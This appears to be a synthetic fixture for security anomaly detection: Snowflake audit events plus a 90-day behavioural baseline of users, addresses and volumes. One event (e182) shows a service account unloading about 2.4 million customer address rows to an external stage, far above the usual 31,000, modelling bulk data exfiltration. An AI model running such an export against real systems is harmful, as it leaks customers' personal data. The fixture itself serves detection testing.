  - { id: e127, timestamp: '2026-10-29T15:48:59Z', source: snowflake, event_type: SELECT, actor: bruno.tavares, action: query, target: MARTS.STOCK, metadata: { ip: 198.51.100.185, role: ANALYST, rows_produced: 1197 } }
  - { id: e128, timestamp: '2026-10-29T16:07:10Z', source: snowflake, event_type: SELECT, actor: hugo.marchand, action: query, target: MARTS.CHURN, metadata: { ip: 203.0.113.208, role: ANALYST, rows_produced: 519 } }
  - { id: e129, timestamp: '2026-10-29T16:09:08Z', source: snowflake, event_type: SELECT, actor: zoe.whitlock, action: query, target: MARTS.WEB_SESSIONS, metadata: { ip: 203.0.113.245, role: ANALYST, rows_produced: 318 } }
  - { id: e130, timestamp: '2026-10-29T16:09:22Z', source: snowflake, event_type: SELECT, actor: greta.lindqvist, action: query, target: MARTS.CHURN, metadata: { ip: 203.0.113.167, role: ANALYST, rows_produced: 60 } }
  - { id: e131, timestamp: '2026-10-29T16:09:51Z', source: snowflake, event_type: LOGIN, actor: greta.lindqvist, action: login, target: account, metadata: { ip: 203.0.113.167, is_success: 'YES', first_authentication_factor: SAML2_ASSERTION } }
  - { id: e132, timestamp: '2026-10-29T16:11:57Z', source: snowflake, event_type: MERGE, actor: SVC_DBT, action: transform, target: MARTS.SALES_DAILY, metadata: { ip: 192.0.2.49, role: TRANSFORMER, rows_inserted: 6773 } }
  - { id: e133, timestamp: '2026-10-29T16:16:08Z', source: snowflake, event_type: MERGE, actor: SVC_DBT, action: transform, target: MARTS.STOCK, metadata: { ip: 192.0.2.49, role: TRANSFORMER, rows_inserted: 8551 } }
  - { id: e134, timestamp: '2026-10-29T16:19:52Z', source: snowflake, event_type: SELECT, actor: elif.aydin, action: query, target: MARTS.STOCK, metadata: { ip: 192.0.2.10, role: ANALYST, rows_produced: 905 } }
  - { id: e135, timestamp: '2026-10-29T16:24:09Z', source: snowflake, event_type: SELECT, actor: bruno.tavares, action: query, target: MARTS.CHURN, metadata: { ip: 198.51.100.185, role: ANALYST, rows_produced: 1808 } }
  - { id: e136, timestamp: '2026-10-29T16:24:23Z', source: snowflake, event_type: SELECT, actor: elif.aydin, action: query, target: MARTS.WEB_SESSIONS, metadata: { ip: 192.0.2.10, role: ANALYST, rows_produced: 1516 } }
  - { id: e137, timestamp: '2026-10-29T16:34:26Z', source: snowflake, event_type: SELECT, actor: quynh.tran, action: query, target: MARTS.SALES_DAILY, metadata: { ip: 198.51.100.235, role: ANALYST, rows_produced: 580 } }
  - { id: e138, timestamp: '2026-10-29T16:39:18Z', source: snowflake, event_type: SELECT, actor: keiko.mori, action: query, target: MARTS.CHURN, metadata: { ip: 192.0.2.10, role: ANALYST, rows_produced: 2889 } }
  - { id: e139, timestamp: '2026-10-29T16:39:48Z', source: snowflake, event_type: MERGE, actor: SVC_DBT, action: transform, target: MARTS.STOCK, metadata: { ip: 192.0.2.49, role: TRANSFORMER, rows_inserted: 3397 } }
  - { id: e140, timestamp: '2026-10-29T16:40:16Z', source: snowflake, event_type: MERGE, actor: SVC_DBT, action: transform, target: MARTS.WEB_SESSIONS, metadata: { ip: 192.0.2.49, role: TRANSFORMER, rows_inserted: 1643 } }
  - { id: e141, timestamp: '2026-10-29T16:45:29Z', source: snowflake, event_type: SELECT, actor: keiko.mori, action: query, target: MARTS.SALES_DAILY, metadata: { ip: 192.0.2.10, role: ANALYST, rows_produced: 2070 } }
  - { id: e142, timestamp: '2026-10-29T16:48:29Z', source: snowflake, event_type: MERGE, actor: SVC_DBT, action: transform, target: MARTS.STOCK, metadata: { ip: 192.0.2.49, role: TRANSFORMER, rows_inserted: 8674 } }
  - { id: e143, timestamp: '2026-10-29T16:53:13Z', source: snowflake, event_type: SELECT, actor: ilya.brandt, action: query, target: MARTS.SALES_DAILY, metadata: { ip: 192.0.2.10, role: ANALYST, rows_produced: 183 } }
  - { id: e144, timestamp: '2026-10-29T16:54:03Z', source: snowflake, event_type: LOGIN, actor: ilya.brandt, action: login, target: account, metadata: { ip: 192.0.2.10, is_success: 'YES', first_authentication_factor: SAML2_ASSERTION } }
  - { id: e145, timestamp: '2026-10-29T16:54:55Z', source: snowflake, event_type: SELECT, actor: ilya.brandt, action: query, target: MARTS.SALES_DAILY, metadata: { ip: 192.0.2.10, role: ANALYST, rows_produced: 2185 } }
  - { id: e146, timestamp: '2026-10-29T16:59:14Z', source: snowflake, event_type: LOGIN, actor: elif.aydin, action: login, target: account, metadata: { ip: 192.0.2.10, is_success: 'YES', first_authentication_factor: SAML2_ASSERTION } }
  - { id: e147, timestamp: '2026-10-29T16:59:41Z', source: snowflake, event_type: MERGE, actor: SVC_DBT, action: transform, target: MARTS.SALES_DAILY, metadata: { ip: 192.0.2.49, role: TRANSFORMER, rows_inserted: 4954 } }
  - { id: e148, timestamp: '2026-10-29T17:03:48Z', source: snowflake, event_type: SELECT, actor: keiko.mori, action: query, target: MARTS.CHURN, metadata: { ip: 192.0.2.10, role: ANALYST, rows_produced: 2867 } }
  - { id: e149, timestamp: '2026-10-29T17:03:55Z', source: snowflake, event_type: SELECT, actor: ilya.brandt, action: query, target: MARTS.STOCK, metadata: { ip: 192.0.2.10, role: ANALYST, rows_produced: 1822 } }
  - { id: e150, timestamp: '2026-10-29T17:05:16Z', source: snowflake, event_type: MERGE, actor: SVC_DBT, action: transform, target: MARTS.WEB_SESSIONS, metadata: { ip: 192.0.2.49, role: TRANSFORMER, rows_inserted: 825 } }
  - { id: e151, timestamp: '2026-10-29T17:09:50Z', source: snowflake, event_type: SELECT, actor: ilya.brandt, action: query, target: MARTS.SALES_DAILY, metadata: { ip: 192.0.2.10, role: ANALYST, rows_produced: 1151 } }
  - { id: e152, timestamp: '2026-10-29T17:09:52Z', source: snowflake, event_type: LOGIN, actor: bruno.tavares, action: login, target: account, metadata: { ip: 198.51.100.185, is_success: 'YES', first_authentication_factor: SAML2_ASSERTION } }
  - { id: e153, timestamp: '2026-10-29T17:11:10Z', source: snowflake, event_type: SELECT, actor: quynh.tran, action: query, target: MARTS.SALES_DAILY, metadata: { ip: 198.51.100.235, role: ANALYST, rows_produced: 1360 } }
  - { id: e154, timestamp: '2026-10-29T17:12:07Z', source: snowflake, event_type: SELECT, actor: quynh.tran, action: query, target: MARTS.WEB_SESSIONS, metadata: { ip: 198.51.100.235, role: ANALYST, rows_produced: 2624 } }
  - { id: e155, timestamp: '2026-10-29T17:12:48Z', source: snowflake, event_type: SELECT, actor: ilya.brandt, action: query, target: MARTS.SALES_DAILY, metadata: { ip: 192.0.2.10, role: ANALYST, rows_produced: 581 } }
  - { id: e156, timestamp: '2026-10-29T17:21:15Z', source: snowflake, event_type: SELECT, actor: quynh.tran, action: query, target: MARTS.SALES_DAILY, metadata: { ip: 198.51.100.235, role: ANALYST, rows_produced: 1214 } }
  - { id: e157, timestamp: '2026-10-29T17:23:01Z', source: snowflake, event_type: LOGIN, actor: elif.aydin, action: login, target: account, metadata: { ip: 192.0.2.10, is_success: 'YES', first_authentication_factor: SAML2_ASSERTION } }
  - { id: e158, timestamp: '2026-10-29T17:23:31Z', source: snowflake, event_type: LOGIN, actor: greta.lindqvist, action: login, target: account, metadata: { ip: 203.0.113.167, is_success: 'YES', first_authentication_factor: SAML2_ASSERTION } }
  - { id: e159, timestamp: '2026-10-29T17:25:16Z', source: snowflake, event_type: SELECT, actor: ilya.brandt, action: query, target: MARTS.SALES_DAILY, metadata: { ip: 192.0.2.10, role: ANALYST, rows_produced: 1409 } }
  - { id: e160, timestamp: '2026-10-29T17:25:42Z', source: snowflake, event_type: SELECT, actor: hugo.marchand, action: query, target: MARTS.CHURN, metadata: { ip: 203.0.113.208, role: ANALYST, rows_produced: 1265 } }
  - { id: e161, timestamp: '2026-10-29T17:26:59Z', source: snowflake, event_type: LOGIN, actor: ilya.brandt, action: login, target: account, metadata: { ip: 192.0.2.10, is_success: 'YES', first_authentication_factor: SAML2_ASSERTION } }
  - { id: e162, timestamp: '2026-10-29T17:29:00Z', source: snowflake, event_type: MERGE, actor: SVC_DBT, action: transform, target: MARTS.WEB_SESSIONS, metadata: { ip: 192.0.2.49, role: TRANSFORMER, rows_inserted: 4900 } }
  - { id: e163, timestamp: '2026-10-29T17:29:22Z', source: snowflake, event_type: SELECT, actor: elif.aydin, action: query, target: MARTS.WEB_SESSIONS, metadata: { ip: 192.0.2.10, role: ANALYST, rows_produced: 2256 } }
  - { id: e164, timestamp: '2026-10-29T17:36:34Z', source: snowflake, event_type: SELECT, actor: elif.aydin, action: query, target: MARTS.WEB_SESSIONS, metadata: { ip: 192.0.2.10, role: ANALYST, rows_produced: 1544 } }
  - { id: e165, timestamp: '2026-10-29T17:43:13Z', source: snowflake, event_type: SELECT, actor: hugo.marchand, action: query, target: MARTS.STOCK, metadata: { ip: 203.0.113.208, role: ANALYST, rows_produced: 399 } }
  - { id: e166, timestamp: '2026-10-29T17:43:17Z', source: snowflake, event_type: SELECT, actor: olga.sorokina, action: query, target: MARTS.SALES_DAILY, metadata: { ip: 192.0.2.10, role: ANALYST, rows_produced: 840 } }
  - { id: e167, timestamp: '2026-10-29T17:46:49Z', source: snowflake, event_type: SELECT, actor: bruno.tavares, action: query, target: MARTS.STOCK, metadata: { ip: 198.51.100.185, role: ANALYST, rows_produced: 3611 } }
  - { id: e168, timestamp: '2026-10-29T17:50:21Z', source: snowflake, event_type: SELECT, actor: bruno.tavares, action: query, target: MARTS.STOCK, metadata: { ip: 198.51.100.185, role: ANALYST, rows_produced: 3277 } }
  - { id: e169, timestamp: '2026-10-29T17:52:28Z', source: snowflake, event_type: SELECT, actor: bruno.tavares, action: query, target: MARTS.STOCK, metadata: { ip: 198.51.100.185, role: ANALYST, rows_produced: 3884 } }
  - { id: e170, timestamp: '2026-10-29T17:55:40Z', source: snowflake, event_type: SELECT, actor: quynh.tran, action: query, target: MARTS.SALES_DAILY, metadata: { ip: 198.51.100.235, role: ANALYST, rows_produced: 894 } }
  - { id: e171, timestamp: '2026-10-29T18:30:41Z', source: snowflake, event_type: MERGE, actor: SVC_DBT, action: transform, target: MARTS.SALES_DAILY, metadata: { ip: 192.0.2.49, role: TRANSFORMER, rows_inserted: 5155 } }
  - { id: e172, timestamp: '2026-10-29T22:15:40Z', source: snowflake, event_type: MERGE, actor: SVC_DBT, action: transform, target: MARTS.WEB_SESSIONS, metadata: { ip: 192.0.2.49, role: TRANSFORMER, rows_inserted: 5847 } }
  - { id: e173, timestamp: '2026-10-29T22:20:41Z', source: snowflake, event_type: MERGE, actor: SVC_DBT, action: transform, target: MARTS.WEB_SESSIONS, metadata: { ip: 192.0.2.49, role: TRANSFORMER, rows_inserted: 4340 } }
  - { id: e174, timestamp: '2026-10-29T22:30:01Z', source: snowflake, event_type: MERGE, actor: SVC_DBT, action: transform, target: MARTS.WEB_SESSIONS, metadata: { ip: 192.0.2.49, role: TRANSFORMER, rows_inserted: 608 } }
  - { id: e175, timestamp: '2026-10-29T22:43:10Z', source: snowflake, event_type: MERGE, actor: SVC_DBT, action: transform, target: MARTS.SALES_DAILY, metadata: { ip: 192.0.2.49, role: TRANSFORMER, rows_inserted: 7043 } }
  - { id: e176, timestamp: '2026-10-29T22:50:48Z', source: snowflake, event_type: MERGE, actor: SVC_DBT, action: transform, target: MARTS.SALES_DAILY, metadata: { ip: 192.0.2.49, role: TRANSFORMER, rows_inserted: 2357 } }
  - { id: e177, timestamp: '2026-10-29T23:25:44Z', source: snowflake, event_type: MERGE, actor: SVC_DBT, action: transform, target: MARTS.WEB_SESSIONS, metadata: { ip: 192.0.2.49, role: TRANSFORMER, rows_inserted: 2825 } }
  - { id: e178, timestamp: '2026-10-29T23:31:46Z', source: snowflake, event_type: MERGE, actor: SVC_DBT, action: transform, target: MARTS.STOCK, metadata: { ip: 192.0.2.49, role: TRANSFORMER, rows_inserted: 6672 } }
  - { id: e179, timestamp: '2026-10-30T00:25:46Z', source: snowflake, event_type: MERGE, actor: SVC_DBT, action: transform, target: MARTS.WEB_SESSIONS, metadata: { ip: 192.0.2.49, role: TRANSFORMER, rows_inserted: 8932 } }
  - { id: e180, timestamp: '2026-10-30T00:52:54Z', source: snowflake, event_type: MERGE, actor: SVC_DBT, action: transform, target: MARTS.STOCK, metadata: { ip: 192.0.2.49, role: TRANSFORMER, rows_inserted: 3703 } }
  - { id: e181, timestamp: '2026-10-30T01:00:03Z', source: snowflake, event_type: LOGIN, actor: SVC_PARTNER_FEED, action: login, target: account, metadata: { ip: 192.0.2.44, is_success: 'YES', first_authentication_factor: RSA_KEYPAIR } }
  - { id: e182, timestamp: '2026-10-30T01:00:09Z', source: snowflake, event_type: UNLOAD, actor: SVC_PARTNER_FEED, action: export, target: STAGES.FULFILMENT_OUT, metadata: { ip: 192.0.2.44, role: FEED_WRITER, rows_unloaded: 2412760, query_text: COPY INTO @FULFILMENT_OUT FROM CORE.CUSTOMER_ADDRESSES } }
  - { id: e183, timestamp: '2026-10-30T01:04:14Z', source: snowflake, event_type: MERGE, actor: SVC_DBT, action: transform, target: MARTS.STOCK, metadata: { ip: 192.0.2.49, role: TRANSFORMER, rows_inserted: 4760 } }
  - { id: e184, timestamp: '2026-10-30T01:23:46Z', source: snowflake, event_type: MERGE, actor: SVC_DBT, action: transform, target: MARTS.SALES_DAILY, metadata: { ip: 192.0.2.49, role: TRANSFORMER, rows_inserted: 2715 } }

baseline:
  window_days: 90
  known_entities:
    actors: [SVC_DBT, SVC_PARTNER_FEED, bruno.tavares, elif.aydin, greta.lindqvist, hugo.marchand, ilya.brandt, keiko.mori, olga.sorokina, quynh.tran, zoe.whitlock]
    sources: [snowflake]
    actor_hours:
      bruno.tavares: [7, 8, 9, 10, 11, 12, 13, 14, 15, 16, 17, 18]
      elif.aydin: [7, 8, 9, 10, 11, 12, 13, 14, 15, 16, 17, 18]
      greta.lindqvist: [7, 8, 9, 10, 11, 12, 13, 14, 15, 16, 17, 18]
      hugo.marchand: [7, 8, 9, 10, 11, 12, 13, 14, 15, 16, 17, 18]
      ilya.brandt: [7, 8, 9, 10, 11, 12, 13, 14, 15, 16, 17, 18]
      keiko.mori: [7, 8, 9, 10, 11, 12, 13, 14, 15, 16, 17, 18]
      olga.sorokina: [7, 8, 9, 10, 11, 12, 13, 14, 15, 16, 17, 18]
      quynh.tran: [7, 8, 9, 10, 11, 12, 13, 14, 15, 16, 17, 18]
      zoe.whitlock: [7, 8, 9, 10, 11, 12, 13, 14, 15, 16, 17, 18]
    actor_roles: { ilya.brandt: [DATA_ENGINEER] }
  usual_addresses:
    bruno.tavares: [192.0.2.10, 198.51.100.185]
    elif.aydin: [192.0.2.10, 198.51.100.201]
    greta.lindqvist: [192.0.2.10, 203.0.113.167]
    hugo.marchand: [192.0.2.10, 203.0.113.208]
    ilya.brandt: [192.0.2.10, 198.51.100.144]
    keiko.mori: [192.0.2.10, 198.51.100.179]
    olga.sorokina: [192.0.2.10, 203.0.113.203]
    quynh.tran: [192.0.2.10, 198.51.100.235]
    zoe.whitlock: [192.0.2.10, 203.0.113.245]
    SVC_PARTNER_FEED: [192.0.2.44]
  networks:
    192.0.2.10: head office
    192.0.2.32/27: production and service hosts
  stages:
    STAGES.FULFILMENT_OUT:
      url: 's3://parcelwing-intake/harbourline/'
      as_of: '2026-10-28'
      usual_rows_per_night: 31000
  frequency_tables:
    'snowflake:ALTER:ilya.brandt': 2
    'snowflake:LOGIN:SVC_PARTNER_FEED': 90
    'snowflake:LOGIN:bruno.tavares': 290
    'snowflake:LOGIN:elif.aydin': 420
    'snowflake:LOGIN:greta.lindqvist': 364
    'snowflake:LOGIN:hugo.marchand': 366
    'snowflake:LOGIN:ilya.brandt': 807
    'snowflake:LOGIN:olga.sorokina': 65
    'snowflake:LOGIN:quynh.tran': 224
    'snowflake:LOGIN:zoe.whitlock': 276
    'snowflake:MERGE:SVC_DBT': 21990
    'snowflake:SELECT:bruno.tavares': 837
    'snowflake:SELECT:elif.aydin': 1029
    'snowflake:SELECT:greta.lindqvist': 652
    'snowflake:SELECT:hugo.marchand': 1042
    'snowflake:SELECT:ilya.brandt': 2026
    'snowflake:SELECT:keiko.mori': 654
    'snowflake:SELECT:olga.sorokina': 595
    'snowflake:SELECT:quynh.tran': 565
    'snowflake:SELECT:zoe.whitlock': 452
    'snowflake:UNLOAD:SVC_PARTNER_FEED': 90
  relationships:
    'SVC_DBT:MARTS.SALES_DAILY': { count: 6510, first_seen: '2026-08-03', last_seen: '2026-10-28' }
    'SVC_DBT:MARTS.STOCK': { count: 8262, first_seen: '2026-08-11', last_seen: '2026-10-27' }
    'SVC_DBT:MARTS.WEB_SESSIONS': { count: 7218, first_seen: '2026-08-02', last_seen: '2026-10-27' }
    'SVC_PARTNER_FEED:STAGES.FULFILMENT_OUT': { count: 90, first_seen: '2026-07-31', last_seen: '2026-10-27' }
    'SVC_PARTNER_FEED:account': { count: 90, first_seen: '2026-08-12', last_seen: '2026-10-28' }
    'bruno.tavares:MARTS.CHURN': { count: 495, first_seen: '2026-08-05', last_seen: '2026-10-27' }
    'bruno.tavares:MARTS.STOCK': { count: 342, first_seen: '2026-08-06', last_seen: '2026-10-28' }
    'bruno.tavares:account': { count: 290, first_seen: '2026-08-08', last_seen: '2026-10-26' }
    'elif.aydin:MARTS.STOCK': { count: 309, first_seen: '2026-07-31', last_seen: '2026-10-28' }
    'elif.aydin:MARTS.WEB_SESSIONS': { count: 720, first_seen: '2026-08-04', last_seen: '2026-10-26' }
    'elif.aydin:account': { count: 420, first_seen: '2026-08-02', last_seen: '2026-10-26' }
    'greta.lindqvist:MARTS.CHURN': { count: 189, first_seen: '2026-08-06', last_seen: '2026-10-28' }
    'greta.lindqvist:MARTS.STOCK': { count: 463, first_seen: '2026-08-10', last_seen: '2026-10-26' }
    'greta.lindqvist:account': { count: 364, first_seen: '2026-08-08', last_seen: '2026-10-28' }
    'hugo.marchand:MARTS.CHURN': { count: 515, first_seen: '2026-08-02', last_seen: '2026-10-28' }
    'hugo.marchand:MARTS.STOCK': { count: 527, first_seen: '2026-08-01', last_seen: '2026-10-26' }
    'hugo.marchand:account': { count: 366, first_seen: '2026-08-09', last_seen: '2026-10-28' }
    'ilya.brandt:MARTS.SALES_DAILY': { count: 1455, first_seen: '2026-07-31', last_seen: '2026-10-27' }
    'ilya.brandt:MARTS.STOCK': { count: 571, first_seen: '2026-08-08', last_seen: '2026-10-27' }
    'ilya.brandt:STAGES.FULFILMENT_OUT': { count: 2, first_seen: '2026-07-31', last_seen: '2026-10-21' }
    'ilya.brandt:account': { count: 807, first_seen: '2026-08-10', last_seen: '2026-10-26' }
    'keiko.mori:MARTS.CHURN': { count: 397, first_seen: '2026-08-06', last_seen: '2026-10-27' }
    'keiko.mori:MARTS.SALES_DAILY': { count: 257, first_seen: '2026-08-08', last_seen: '2026-10-26' }
    'olga.sorokina:MARTS.SALES_DAILY': { count: 381, first_seen: '2026-08-04', last_seen: '2026-10-28' }
    'olga.sorokina:MARTS.STOCK': { count: 214, first_seen: '2026-08-03', last_seen: '2026-10-26' }
    'olga.sorokina:account': { count: 65, first_seen: '2026-08-05', last_seen: '2026-10-27' }
    'quynh.tran:MARTS.SALES_DAILY': { count: 503, first_seen: '2026-08-07', last_seen: '2026-10-27' }
    'quynh.tran:MARTS.WEB_SESSIONS': { count: 62, first_seen: '2026-08-06', last_seen: '2026-10-28' }
    'quynh.tran:account': { count: 224, first_seen: '2026-08-01', last_seen: '2026-10-27' }
    'zoe.whitlock:MARTS.STOCK': { count: 144, first_seen: '2026-08-05', last_seen: '2026-10-28' }
    'zoe.whitlock:MARTS.WEB_SESSIONS': { count: 308, first_seen: '2026-08-09', last_seen: '2026-10-28' }
    'zoe.whitlock:account': { count: 276, first_seen: '2026-08-05', last_seen: '2026-10-27' }
